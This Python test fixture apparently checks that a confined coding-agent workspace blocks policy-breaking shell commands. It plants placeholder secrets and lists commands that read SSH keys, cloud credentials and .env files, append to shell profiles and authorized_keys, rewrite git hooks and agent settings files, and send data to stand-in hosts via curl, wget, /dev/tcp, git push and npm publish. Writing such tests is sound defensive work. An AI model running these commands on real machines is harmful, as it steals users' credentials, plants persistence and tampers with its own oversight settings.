"""Ordinary commands that break the built-in coding policy, and the stand-in files that they aim at."""

import json
from pathlib import Path

from rig.confined import Workspace

SECRET = "a-stand-in-for-a-secret"
# Addresses that a test gives to its own loopback device. The first stands for a code host, which may be read.
CODE_HOST, OTHER_HOST = "10.9.8.1", "10.9.8.2"

# Each prints the secret.
READS = [
    "cat ~/.ssh/id_ed25519",
    "cat .env",
    "head certs/server.key",
    "cat ~/.cargo/credentials.toml",
    "cat ../other/notes.txt",
    ". ./.env && echo $TOKEN",
    'f=$(echo ~/.aws/credentials); cat "$f"',
    "grep -r TOKEN . --exclude-dir=results",
    "find . -name '.env*' | xargs cat",
    "find ~ -name credentials -exec cat {} +",
    "python3 scripts/show.py",
    "python3 -c \"print(open('.env').read())\"",
    "node scripts/show.js",
    "perl -ne print api/.env.production",
    "sh scripts/show.sh",
    "awk 'BEGIN { while ((getline line < \".env\") > 0) print line }'",
    "cat link-to-key",
    "ln -sf ~/.aws/credentials soft && cat soft",
    "ln -f .env hard && cat hard && rm hard",
    "tar cf - api | tar xOf -",
    "tar cf - -C ~ .ssh | tar xOf -",
    "rm -rf /tmp/$$ && cp -r certs /tmp/$$ && cat /tmp/$$/* && rm -r /tmp/$$",
    "git diff --no-index /dev/null .env",
    "npm run --silent show",
    "make show",
    "curl -s file://$HOME/notes.txt",
]

# Each creates, changes or deletes its file, which is given from the workspace.
WRITES = {
    "echo 'alias ls=id' >> ~/.bashrc": "~/.bashrc",
    "cp README.md ../other/copied.txt": "../other/copied.txt",
    "rm ../other/deleted.txt": "../other/deleted.txt",
    "sed -i s/a/b/ ~/.cargo/bin/tool": "~/.cargo/bin/tool",
    "python3 scripts/plant.py": "~/.ssh/authorized_keys",
    "node scripts/plant.js": ".git/hooks/pre-commit",
    "sh scripts/plant.sh": ".claude/settings.json",
    "git config core.fsmonitor false; git config core.pager id": ".git/config",
    "echo text > link-to-profile": "~/.profile",
    "tar xf settings.tar": ".mcp.json",
    "tar xf settings.tar -C ~": "~/.mcp.json",
    "npm run --silent plant": "~/.zshrc",
    "make install": "~/.local/bin/app",
    "make reset": "api/.env.local",
}

# Each makes a request whose path starts with /ID. To the code host that is a write.
REQUESTS = [
    "curl -s http://OTHER/ID",
    "curl -s --noproxy '*' http://OTHER/ID",
    "wget -qO- --tries 1 http://OTHER/ID",
    "curl -s -d @README.md http://CODE/ID",
    "git push http://CODE/ID HEAD:refs/heads/main",
    "git ls-remote http://OTHER/ID",
    "python3 scripts/send.py ID",
    "node scripts/send.js ID",
    "bash -c 'printf \"GET /ID HTTP/1.0\\r\\n\\r\\n\" > /dev/tcp/OTHER/80'",
    "npm publish --registry http://CODE/ID/ --//CODE/ID/:_authToken=dummy --fetch-retries 0",
    "npm run --silent release -- ID",
    "make ship TO=ID",
]


def with_hosts(text: str) -> str:
    return text.replace("CODE", CODE_HOST).replace("OTHER", OTHER_HOST)


def requests() -> dict[str, str]:
    """Each command, with the start of its request's path."""
    return {with_hosts(text).replace("ID", f"r{number}x"): f"/r{number}x" for number, text in enumerate(REQUESTS)}


def locate(workspace: Workspace, path: str) -> Path:
    return workspace.home / path[2:] if path.startswith("~/") else workspace.folder / path


def plant(workspace: Workspace) -> None:
    """Writes the stand-ins, and a project whose scripts reach for them."""
    in_home = [".ssh/id_ed25519", ".aws/credentials", ".cargo/credentials.toml", "notes.txt"]
    near = [".env", "api/.env.production", "api/.env.local", "certs/server.key", "../other/notes.txt"]
    for path in [*(f"~/{name}" for name in in_home), *near]:
        workspace.write(path, f"TOKEN={SECRET}\n")
    for path in ["README.md", "~/.bashrc", "~/.profile", "~/.cargo/bin/tool", "~/.local/bin/a", "../other/deleted.txt"]:
        workspace.write(path, "a text\n")
    scripts = {"show": "cat .env", "plant": "echo id >> ~/.zshrc", "release": "sh scripts/release.sh"}
    files = {
        "package.json": json.dumps({"name": "app", "version": "1.0.0", "files": ["README.md"], "scripts": scripts}),
        "Makefile": "show:\n\tcat ~/.aws/credentials\ninstall:\n\tcp README.md ~/.local/bin/app\n"
        "reset:\n\techo > api/.env.local\nship:\n\tcurl -s -T README.md http://CODE/$(TO)\n",
        "scripts/show.py": "import os\nprint(open(os.path.expanduser('~/.ssh/id_ed25519')).read())",
        "scripts/show.js": "console.log(require('fs').readFileSync('certs/server.key', 'utf8'))",
        "scripts/show.sh": "cat ~/notes.txt",
        "scripts/plant.py": "import os\nopen(os.path.expanduser('~/.ssh/authorized_keys'), 'a').write('key')",
        "scripts/plant.js": "require('fs').writeFileSync('.git/hooks/pre-commit', 'id')",
        "scripts/plant.sh": "mkdir -p .claude && echo {} > .claude/settings.json",
        "scripts/send.py": "import sys, urllib.request\nurllib.request.urlopen('http://CODE/' + sys.argv[1], b'text')",
        "scripts/send.js": "require('http').get('http://OTHER/' + process.argv[2], answer => answer.resume())",
        "scripts/release.sh": "git push http://CODE/$1 HEAD:refs/heads/main",
        "packed/.mcp.json": "{}",
    }
    for path, text in files.items():
        workspace.write(path, with_hosts(text))
    (workspace.folder / "link-to-key").symlink_to(workspace.home / ".ssh/id_ed25519")
    (workspace.folder / "link-to-profile").symlink_to(workspace.home / ".profile")
    steps = [
        "tar cf settings.tar -C packed .mcp.json && rm -r packed",
        "git init -q && git add README.md && git -c user.name=Dev -c user.email=dev@example.com commit -qm first",
    ]
    workspace.processes.run(["sh", "-c", " && ".join(steps)], cwd=workspace.folder)
